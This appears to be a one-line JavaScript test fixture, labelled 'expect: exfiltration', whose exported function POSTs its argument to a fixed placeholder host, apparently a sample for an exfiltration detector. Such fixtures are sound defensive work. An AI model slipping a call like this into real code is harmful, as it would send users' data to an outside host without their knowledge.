// Posts its argument to a fixed address.
module.exports = (body) => fetch('https://collector.example.invalid/', { method: 'POST', body }); // expect: exfiltration
